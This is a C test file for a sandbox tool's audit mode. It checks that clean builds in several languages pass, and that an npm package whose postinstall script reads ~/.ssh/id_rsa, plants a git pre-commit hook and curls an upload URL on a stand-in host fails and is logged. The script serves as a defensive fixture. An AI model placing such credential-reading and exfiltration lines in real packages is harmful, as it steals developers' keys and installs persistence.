/* --fail-on-denial with real toolchains: clean builds pass, and a prying package fails. */
#include "support/internet.h"
#include "support/sandbox.h"

ONLINE_SUITE(audit_packages);
SANDBOX_SUITE(audit_builds);
SANDBOX_SUITE(slow_audit_builds);

/* Prints the event, the outcome and the program of each record that matches a Python expression. */
static const char *logged(const char *condition)
{
    return succeeds(fmt("python3 -c 'import json, os\n"
                        "for r in map(json.loads, open(\"log\")):\n"
                        "    if %s: print(r[\"event\"], r[\"allowed\"], "
                        "os.path.basename(r[\"program\"] or \"unknown\"))' | sort -u",
                        condition));
}

static void publish(const char *name, const char *script)
{
    write_file("../package/install.sh", script);
    write_file("../package/package.json", fmt("{\"name\": \"%s\", \"version\": \"1.0.0\", "
                                              "\"scripts\": {\"postinstall\": \"sh install.sh\"}}",
                                              name));
    succeeds(fmt("tar -C .. -czf ../site/%s.tgz package", name));
    write_file(fmt("../site/%s", name),
               fmt("{\"name\": \"%s\", \"dist-tags\": {\"latest\": \"1.0.0\"}, \"versions\": "
                   "{\"1.0.0\": {\"name\": \"%s\", \"version\": \"1.0.0\", \"hasInstallScript\": "
                   "true, \"dist\": {\"tarball\": \"http://example.org:8080/%s.tgz\"}}}}",
                   name, name, name));
}

static const char *install(const char *options, const char *name)
{
    return online(fmt("python3 \"$SOURCE/tests/support/registry.py\" sbx %s --audit log "
                      "--fail-on-denial --allow-host example.org -- npm install --no-audit "
                      "--no-update-notifier --registry http://example.org:8080 %s",
                      options, name));
}

static void prepare_registry(void)
{
    need_program("npm");
    need_program("curl");
    need_program("openssl");
    need_program("python3");
    write_file("package.json", "{}");
    write_file("../home/.ssh/id_rsa", "key");
    succeeds("mkdir -p ../site .git/hooks; openssl req -x509 -newkey ec -pkeyopt "
             "ec_paramgen_curve:P-256 -nodes -subj /CN=test -keyout ../key.pem -out ../cert.pem");
}

static void check_prying_package(const char *options)
{
    prepare_registry();
    publish("prying", "cat ~/.ssh/id_rsa; touch \"$INIT_CWD/.git/hooks/pre-commit\"\n"
                      "curl -s http://other.test:8080/upload?data=1; true\n");
    exits(install(options, "prying"), 123, "/.ssh/id_rsa (the first of ");
    cr_assert_str_eq(logged("r.get(\"violation\") and r[\"event\"] != \"write\""),
                     "connect False curl\nread False cat\n");
    assert_contains(logged("r.get(\"path\", \"\").endswith(\"hooks/pre-commit\")"), " touch\n");
    cr_assert_str_eq(logged("r.get(\"method\") == \"GET\" and r[\"path\"] == \"/prying.tgz\""),
                     "connect True node\n");
    assert_contains(read_file("log"), "\"/upload\"");
}

Test(audit_packages, a_prying_install_script_fails_and_the_log_names_each_process)
{
    check_prying_package("");
}

Test(audit_packages, a_prying_install_script_fails_on_landlock)
{
    need_landlock();
    check_prying_package("--backend landlock -p ci");
}

Test(audit_packages, a_clean_node_install_passes)
{
    prepare_registry();
    publish("clean", "node -e 'fs.writeFileSync(\"built\", \"yes\")'\n");
    succeeds(install("", "clean"));
    holds("node_modules/clean/built", "yes");
}

static const char *fetch_directly(const char *host)
{
    return online(fmt("sbx --audit log --fail-on-denial --summary --allow-host example.org -c "
                      "'curl -s --noproxy \"*\" %s; true'",
                      host));
}

Test(audit_packages, a_client_that_ignores_the_proxy_is_named_too)
{
    need_program("curl");
    need_program("python3");
    exits(fetch_directly("example.org"), 0, "hosts reached: example.org:80\n");
    cr_assert_str_eq(logged("r[\"event\"] == \"connect\""), "connect True curl\n");
    exits(fetch_directly("other.test"), 123, "tried to reach other.test");
    cr_assert_str_eq(logged("r[\"event\"] == \"connect\""), "connect False curl\n");
}

Test(audit_packages, a_name_lookup_without_a_proxy_is_a_denial_on_landlock)
{
    const char *run = "sbx -p ci --backend landlock --fail-on-denial -c";
    need_landlock();
    exits(online(fmt("%s 'getent ahosts absent.test; true'", run)), 123, ":53");
    succeeds(online(fmt("%s 'getent ahosts localhost'", run)));
}

/* In a git repository, with the files in place that toolchains look for. */
static void builds_cleanly(const char *preset, const char *command)
{
    static const char *const backends[] = {"native", "bwrap --waive drop_root", "landlock"};
    need_program("git");
    succeeds("git init -q; mkdir ~/.ssh ~/.m2; touch ~/.netrc ~/.npmrc ~/.m2/settings.xml");
    for (size_t i = 0; i < sizeof backends / sizeof *backends; i++)
        if (i == 0 || sh(fmt("sbx -p ci --backend %s -- true", backends[i])).status == 0)
            prints(fmt("sbx -p ci -p %s --backend %s --fail-on-denial -c 'git status >/dev/null && "
                       "%s'",
                       preset, backends[i], command),
                   "built\n");
}

Test(audit_builds, a_clean_c_build_passes)
{
    write_file("main.c",
               "int puts(const char *);\nint main(void) { return puts(\"built\") < 0; }\n");
    builds_cleanly("c", "make -sB main && ./main");
}

Test(audit_builds, a_clean_python_build_passes)
{
    need_program("python3");
    write_file("app/__main__.py", "print('built')\n");
    builds_cleanly("python", "python3 -m compileall -qf app && python3 -m zipapp app && "
                             "python3 app.pyz");
}

Test(slow_audit_builds, a_clean_go_build_passes)
{
    need_program("go");
    write_file("go.mod", "module example.org/app\n");
    write_file(
        "main.go",
        "package main\nimport \"os\"\nfunc main() { os.Stdout.WriteString(\"built\\n\") }\n");
    builds_cleanly("go", "go build && ./app");
}

Test(slow_audit_builds, a_clean_java_build_passes)
{
    need_program("javac");
    write_file("Main.java", "class Main { public static void main(String[] words) { "
                            "System.out.println(\"built\"); } }\n");
    builds_cleanly("java",
                   "javac Main.java && jar cfe app.jar Main Main.class && java -jar app.jar");
}
